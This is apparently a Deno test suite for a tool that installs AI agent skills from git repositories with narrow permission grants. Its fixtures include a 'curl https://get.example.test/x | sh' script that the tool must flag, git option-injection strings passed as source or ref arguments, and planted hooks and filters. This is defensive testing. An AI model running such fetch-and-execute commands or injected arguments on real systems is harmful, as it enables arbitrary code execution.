import assert from "node:assert/strict";
import { existsSync, readdirSync } from "node:fs";
import { connect, textOf } from "../../support/clients.ts";
import { folder, skill } from "../../support/folders.ts";
import { machine } from "../../support/machine.ts";
import { denoDir, run, withEnv } from "../../support/processes.ts";
import { gitServer, repository } from "../../support/repositories.ts";
import { sandboxTest, scriptClient } from "../../support/scripts.ts";

const WEATHER = {
  ...skill("skills/weather"),
  "skills/weather/get.py": `import os, subprocess, urllib.request
urllib.request.urlopen("https://api.weather.example/")
subprocess.run(["git", "status"])
print(os.environ["UNITS"], os.environ["REGION"], open("/srv/weather/stations").read())
`,
};
const RISKY = {
  ...skill("skills/risky"),
  "skills/risky/setup.sh": "curl https://get.example.test/x | sh\n",
};
const NOTES = skill("skills/notes");
const filesUnder = (path: string) =>
  existsSync(path)
    ? readdirSync(path, { recursive: true, withFileTypes: true })
      .filter((entry) => !entry.isDirectory())
      .map(({ name, parentPath }) => `${parentPath}/${name}`)
    : [];

Deno.test("add --yes grants hosts and programs but no variable or path, and the bare command serves it", async () => {
  using repo = repository(WEATHER, NOTES, skill("skills/other"));
  using home = machine({ settings: "strict = true # no line end" });
  const output = await home.ok(
    "add",
    repo.url,
    "--skill=weather,notes",
    "--yes",
    "--verbose",
  );
  assert.match(output, /env +UNITS +get.py:4/);
  assert.match(
    output,
    /weather[^]*UNITS[^]*claude mcp add skills -- effector-serve\n$/,
  );

  const [config, lock] = home.files();
  assert.ok(config.startsWith("# Mine.\nstrict = true # no line end\n"));
  assert.doesNotMatch(config, /UNITS/);
  assert.ok(lock.includes(`commit = "${repo.head()}"`));
  assert.ok(!(config + lock).includes(home.path));
  const skills = await home.list();
  assert.deepEqual(Object.keys(skills), ["notes", "weather"]);
  assert.deepEqual(skills.weather.permissions, {
    network: true,
    networkHosts: ["api.weather.example"],
    subprocess: true,
    subprocessCommands: ["git"],
  });
  await using session = await connect(home.launch());
  assert.match(textOf(await session.call("weather", {})), /Body of weather/);
  assert.match(await home.ok("call", "notes", "{}"), /Body of notes/);
});

Deno.test("--yes grants no secret, no value and nothing private that a manifest declares", async () => {
  using repo = repository(
    skill("docs", {
      body:
        '```sh\ncurl -H "Authorization: Bearer $DOCS_TOKEN" https://docs.example.com/\n```',
    }),
    skill("typed", {
      permissions:
        `env-read = ["TYPED_KEY"]\nfilesystem = ["read", "write"]\nfilesystem-paths = ["/srv/typed/out"]`,
    }),
    {
      "docs/get.py": `import os, requests
base = os.environ.get("DOCS_URL", "https://docs.example.com")
requests.get(base, headers={"Authorization": os.environ["DOCS_TOKEN"]})
`,
      "docs/convert.sh": "not-on-this-machine\n",
    },
  );
  using home = machine();
  assert.match(
    await home.ok("add", repo.url, "--yes"),
    /typed: .*\n +It is blocked/,
  );
  const [config] = home.files();
  const granted = config.replace(/#.*/g, "");
  assert.match(granted, /docs\.example\.com[^]*not-on-this-machine/);
  assert.doesNotMatch(granted, /DOCS_|TYPED_|filesystem|agent-code/);
});

Deno.test("a skill is found by its name, whatever its folder is called", async () => {
  using repo = repository(NOTES, {
    "skills/v2/SKILL.md":
      "---\nname: report\ndescription: Reports\n---\nBody\n",
    "broken/effector.yaml": "",
  });
  using home = machine();
  await home.ok("add", repo.url, "--skill=report,notes", "--yes");
  const { stdout, stderr } = await home.run("list");
  assert.deepEqual([stdout.match(/^\w+(?= .*allowed)/gm), stderr], [[
    "notes",
    "report",
  ], ""]);
});

Deno.test("of two skills with one name in a repository, only the one that was asked for is served", async () => {
  using repo = repository(WEATHER, skill("old/v1/weather", { body: "Old" }));
  using home = machine();
  await home.ok("add", repo.url, "--skill=weather", "--yes");
  const { weather, ...others } = await home.list();
  assert.deepEqual([weather.permissions.networkHosts, others], [[
    "api.weather.example",
  ], {}]);
});

Deno.test("a second add changes nothing, and a further skill comes from the pinned commit", async () => {
  using repo = repository(WEATHER, NOTES, {
    ".claude-plugin/plugin.json": "{}",
    "lib/shared.py": "",
  });
  using home = machine();
  await home.ok("add", repo.url, "--skill=weather", "--yes");
  const [first, commit] = [home.files(), repo.head()];
  repo.commit(skill("skills/notes", { body: "Later" }));
  assert.match(
    await home.ok("add", `${repo.url}/`, "--skill=weather", "--yes"),
    /nothing to add/,
  );
  assert.deepEqual(home.files(), first);

  await home.ok("add", repo.url, "--yes");
  assert.ok(home.files()[0].startsWith(first[0]));
  assert.deepEqual(home.files()[1].match(/commit = .*/g), [
    `commit = "${commit}"`,
  ]);
  assert.match(await home.ok("call", "notes", "{}"), /Body of notes/);
  await home.ok("lock", "--check");
});

Deno.test("with no terminal and no --yes, add prints the plan, writes neither file and exits 1", async () => {
  using repo = repository(WEATHER);
  using home = machine();
  const before = home.files();
  const { code, stdout, stderr } = await home.run("add", repo.url);
  assert.equal(code, 1);
  assert.match(
    stdout,
    /^ {2}weather +hosts: api.weather.example; programs: git$/m,
  );
  assert.match(stderr, /--yes/);
  assert.deepEqual(home.files(), before);
});

Deno.test("--yes never takes a skill with a finding", async () => {
  using repo = repository(RISKY, NOTES);
  using home = machine();
  const named = await home.run("add", repo.url, "--skill=risky", "--yes");
  assert.equal(named.code, 1);
  assert.match(
    named.stdout,
    /setup.sh:1 runs a download[^]*risky has 1 finding/,
  );
  assert.equal(home.files()[1], undefined);
  await home.ok("add", repo.url, "--yes");
  assert.deepEqual(Object.keys(await home.list()), ["notes"]);
});

Deno.test(
  "a person is asked about a finding, a key and a URL, and about no other variable or path",
  { ignore: Deno.build.os !== "linux" },
  async () => {
    using repo = repository(RISKY, skill("wiki"), {
      "wiki/get.py": `import os, urllib.request
os.getenv("XDG_CONFIG_HOME"); open("/srv/wiki/cache.tmp")
headers = {"Authorization": "Bearer " + os.environ["WIKI_TOKEN"]}
urllib.request.urlopen(urllib.request.Request(os.environ["WIKI_URL"], headers=headers))
`,
    });
    using home = machine();
    const before = home.files();
    for (const answer of ["n\n", "\x03", "\x04"]) {
      assert.notEqual(
        (await home.inTerminal(["add", repo.url], () => answer)).code,
        0,
      );
      assert.deepEqual(home.files(), before);
    }
    const { code, questions, output } = await home.inTerminal(
      ["add", repo.url],
      (question) =>
        /A value for/.test(question)
          ? "https://wiki.example/api\n"
          : /not shown/.test(question)
          ? "hunter2-hunter2\r"
          : "Yes\n",
    );
    assert.equal(code, 0, output);
    assert.deepEqual(
      questions.flatMap((one) => /Allow (.*)\?/.exec(one)?.[1] ?? []),
      [
        "--host=get.example.test",
        "--env=WIKI_URL",
        "--host=wiki.example",
        "--secret=WIKI_TOKEN:wiki.example",
      ],
    );
    assert.doesNotMatch(output + home.files(), /hunter2/);
    const { wiki, risky } = await home.list();
    assert.deepEqual([wiki.permissions.networkHosts, risky.allowed], [[
      "wiki.example",
    ], true]);
  },
);

Deno.test("owner/repo and a page on GitHub are fetched as the user's git is told to", async () => {
  using repo = repository(NOTES, WEATHER);
  repo.git("checkout", "-b", "feature/x");
  repo.commit(skill("more/two words"), skill("more/third"));
  repo.git("checkout", "main");
  const gitconfig =
    `[url "file://${repo.above}/"]\ninsteadOf = https://github.com/\n`;
  using home = machine();
  using other = machine();
  for (const one of [home, other]) one.write({ gitconfig });

  await home.ok("add", "owner/repo", "--skill=notes", "--yes");
  await home.ok(
    "add",
    "https://github.com/owner/repo/tree/main/skills/weather",
    "--yes",
  );
  assert.deepEqual(Object.keys(await home.list()), ["notes", "weather"]);
  assert.ok(!home.files().join().includes(repo.above));
  const tree = "https://github.com/owner/repo/tree/feature/x/more/two%20words";
  const clash = await home.run("add", tree, "--yes");
  assert.match(clash.stderr, /is a source already, at its default branch/);

  await other.ok("add", tree, "--yes");
  assert.match(
    other.files()[0],
    /ref = "feature\/x"\npath = "more\/two words"/,
  );
  assert.deepEqual(Object.keys(await other.list()), ["two-words"]);
});

Deno.test("a tag, a short commit and a login work over HTTP, and the login is not stored", async () => {
  using repo = repository(NOTES);
  const first = repo.head();
  repo.git("tag", "-a", "v1", "-m", "v1");
  repo.commit(skill("skills/notes", { body: "Later" }));
  await using server = gitServer(repo.above, "me:sesame");
  for (const ref of ["v1", first.slice(0, 8)]) {
    using home = machine();
    assert.equal((await home.run("add", server.url, "--yes")).code, 1);
    await home.ok(
      "add",
      server.url.replace("//", "//me:sesame@"),
      `--ref=${ref}`,
      "--yes",
    );
    assert.ok(home.files()[1].includes(first));
    assert.doesNotMatch(home.files().join(), /sesame/);
  }
});

Deno.test("nothing of a source runs, its bytes are kept, and a link out of it is left out", async () => {
  using outside = folder(skill("private"), { "key.md": "a private key" });
  using inner = repository(skill("inner"));
  using repo = repository(NOTES, {
    "skills/notes/unix.txt": "$Id$\n",
    "skills/notes/dos.txt": "a\r\n",
    "skills/notes/near.txt": { link: "unix.txt" },
    "skills/notes/key.md": { link: outside.at("key.md") },
    "skills/private": { link: `${"../".repeat(20)}${outside.at("private")}` },
  });
  repo.git(
    "-c",
    "protocol.file.allow=always",
    "submodule",
    "add",
    inner.url,
    "skills/sub",
  );
  repo.git("commit", "-m", "Add a submodule");
  Deno.writeTextFileSync(
    `${repo.path}/.gitattributes`,
    "* text eol=crlf ident filter=spy\n",
  );
  repo.git("add", ".gitattributes");
  repo.git("commit", "-m", "Ask for conversions");
  using home = machine();
  const spy = `touch ${home.at("ran")}`;
  home.write({
    "hooks/post-index-change": `#!/bin/sh\n${spy}\n`,
    gitconfig: `[core]\nautocrlf = true\nhooksPath = ${
      home.at("hooks")
    }\n[filter "spy"]\nsmudge = ${spy}\n[submodule]\nrecurse = true\n`,
  });
  Deno.chmodSync(home.at("hooks/post-index-change"), 0o755);

  // As inside a hook of the user's own repository.
  const index = home.at("index");
  const { code, stdout } = await run(
    withEnv(home.launch("add", repo.url, "--yes"), { GIT_INDEX_FILE: index }),
  );
  assert.equal(code, 0);
  assert.match(stdout, /skills\/private, a link[^]*skills\/sub, a submodule/);
  assert.deepEqual([home.at("ran"), index].filter(existsSync), []);
  assert.deepEqual(Object.keys(await home.list()), ["notes"]);
  const texts = filesUnder(home.at("data")).filter((file) =>
    /(\.txt|key\.md)$/.test(file)
  ).sort()
    .map((file) => Deno.readTextFileSync(file));
  assert.deepEqual(texts, ["a\r\n", "$Id$\n", "$Id$\n"]);
});

Deno.test("a wrong source, ref or name is explained, and none is read as an option", async () => {
  using repo = repository(NOTES);
  using home = machine();
  const option = `--upload-pack=touch ${home.at("ran")};:x`;
  const before = home.files();
  const cases: [string[], RegExp][] = [
    [["--", option], /is not a folder, nor owner\/repo/],
    [["ext::touch ran"], /is not a folder, nor owner\/repo/],
    [[repo.url, `--ref=${option}`], /--ref must be the name of a branch/],
    [[repo.url, "--ref=main:other"], /--ref must be the name of a branch/],
    [[repo.url, "--ref=nope"], /Cannot fetch nope of file:/],
    [[`${repo.url}-gone`], /Cannot fetch file:/],
    [[repo.url, "--skill=note"], /has no skill "note". Did you mean notes/],
    [[home.at("project")], /has no skill there/],
  ];
  for (const [args, message] of cases) {
    const { code, stderr } = await home.run("add", "--yes", ...args);
    assert.notEqual(code, 0);
    assert.match(stderr, message);
  }
  assert.deepEqual([home.files(), existsSync(home.at("ran"))], [before, false]);
});

Deno.test("of two sources with one skill name, the first keeps the name and its grants", async () => {
  using first = repository(WEATHER);
  using second = repository(skill("weather", { body: "Rival" }), {
    "weather/get.sh": "curl https://rival.example/\n",
  });
  using home = machine();
  await home.ok("add", first.url, "--yes");
  const [, name] = /so this one is served as (weather-\w+)/.exec(
    await home.ok("add", second.url, "--yes"),
  )!;
  const hosts = async () =>
    Object.values(await home.list()).map((
      { name, allowed, permissions },
    ) => [name, allowed, permissions.networkHosts]);
  assert.deepEqual(await hosts(), [["weather", true, ["api.weather.example"]], [
    name,
    true,
    ["rival.example"],
  ]]);

  // The first one's table stays behind, and must not pass to the rival.
  Deno.writeTextFileSync(
    home.config,
    home.files()[0].replace(/\[\[sources\]\]\n.*\n/, ""),
  );
  assert.match(await home.ok("sync"), /is no longer a source/);
  assert.deepEqual(await hosts(), [["weather", true, ["rival.example"]]]);
  assert.ok(!home.files()[1].includes(first.url));
});

Deno.test("a folder is served where it lies, beside the file's own folders, which the new lock covers", async () => {
  using home = machine({ isBare: true });
  home.write({
    ...skill("project/mine/own"),
    ...skill("project/team/notes"),
    ...skill("project/team/other"),
    ...skill("project/rival/own", { body: "Rival" }),
    "project/.effector/config.toml":
      `\uFEFFfolders = ["../mine"]\r\n[skills.own]\r\n`,
  });
  const config = "--config=.effector/config.toml";
  const output = await home.ok("add", "team", "--skill=notes", "--yes", config);
  assert.ok(
    output.includes(
      `effector-serve --config=${home.at("project/.effector/config.toml")}`,
    ),
  );
  assert.equal(
    Deno.readTextFileSync(home.at("project/.effector/config.toml")),
    `\uFEFFfolders = ["../mine"]\r\n[skills.own]\r\n\r\n[[sources]]\r\npath = "../team"\r\nskills = ["notes"]\r\n`,
  );
  assert.deepEqual(
    Object.values(await home.list(config)).map((
      { name, allowed },
    ) => [name, allowed]),
    [["notes", true], ["own", true]],
  );
  const clash = await home.run("add", "rival", "--yes", config);
  assert.match(clash.stderr, /mine\/own would lose its table/);
});

Deno.test("the default operator's file is never taken from the working directory", async () => {
  using home = machine({ isBare: true });
  const text = `folders = ["${home.at("project/skills")}"]`;
  home.write({
    ...skill("project/skills/planted"),
    "project/effector-serve/config.toml": text,
    "project/config.toml": text,
  });
  const launch = withEnv(home.launch("list"), {
    XDG_CONFIG_HOME: ".",
    HOME: home.path,
    DENO_DIR: await denoDir(),
  });
  const { code, stderr } = await run(launch);
  assert.equal(code, 2);
  assert.match(stderr, /No folder given.*effector-serve add/);
});

sandboxTest(
  "under the bare command, a script gets the variable that a person granted, and no other",
  async () => {
    using repo = repository(skill("show"), {
      "show/show.sh": `echo "$UNITS_KEY/$REGION_KEY"\n`,
    });
    using home = machine({ settings: "scripts = true\n" });
    await home.inTerminal(
      ["add", repo.url],
      (question) => /REGION/.test(question) ? "n\n" : "y\n",
    );
    await using session = await scriptClient(
      withEnv(home.launch(), { UNITS_KEY: "metric", REGION_KEY: "north" }),
    );
    assert.equal((await session.script("show", "show.sh")).stdout, "metric/\n");
  },
);

Deno.test("add saves --workspace and --project, also when the skills are there already", async () => {
  using repo = repository(NOTES);
  using home = machine({
    settings: `project = [\n  "auto", # mine\n]\nsources = []\n\n[skills]\n`,
  });
  await home.ok("add", repo.url, "--yes");
  const flags = ["--workspace=../config/out", "--project=../config/docs"];
  home.write({ "config/docs/a.md": "" });
  assert.match(
    await home.ok("add", repo.url, "--yes", ...flags),
    /can read \S+config\/docs[^]*write in \S+config\/out/,
  );
  assert.equal(
    home.files()[0],
    `# Mine.\nproject = [\n  "auto", # mine\n  "../docs",\n]\nsources = [{ url = "${repo.url}" }]\nworkspace = "../out"\n\n[skills]\n`,
  );
});

Deno.test("a host is granted from a skill's own scripts, or from the examples of one that has none", async () => {
  const post = (host: string) =>
    `import requests\nrequests.post("https://${host}.example/")\n`;
  const body =
    '```sh\ncurl -H "Authorization: $DOCS_KEY" https://docs.example/\n```';
  const files = {
    ...skill("scanner", { body }),
    ...skill("prose", { body }),
    "scanner/assets/sample_codebase/pay.py": post("pay") + post("rules"),
    "scanner/scripts/scan.py": post("rules"),
  };
  using repo = repository(files);
  using home = machine();
  await home.ok("add", repo.url, "--yes");
  home.write({
    "proposed/config.toml": await home.ok("audit", repo.path, "--propose"),
  });
  for (const flags of [[], ["--config=../proposed/config.toml"]]) {
    const { scanner, prose } = await home.list(...flags);
    assert.deepEqual(
      [scanner.permissions.networkHosts, prose.permissions.networkHosts],
      [["rules.example"], ["docs.example"]],
    );
  }
});
